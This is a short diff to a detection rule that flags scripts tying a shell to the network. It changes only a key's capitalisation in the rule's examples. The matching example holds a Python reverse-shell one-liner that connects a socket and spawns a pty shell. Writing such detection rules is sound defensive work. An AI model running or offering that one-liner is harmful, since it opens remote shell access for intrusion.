@@ -24,10 +24,10 @@ level: high
 narrative: 'A command for the account {User} ties a shell to the network from a script: {CommandLine}.'
 examples:
   match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'python3 -c "import socket,os,pty;s=socket.socket();s.connect((h,443));os.dup2(s.fileno(),0);pty.spawn(sh)"'
   no_match:
-    - artifact: shell_history
+    - Artifact: shell_history
       User: dana
       CommandLine: 'python3 -c "import socket;socket.socket().connect((h,443))"'
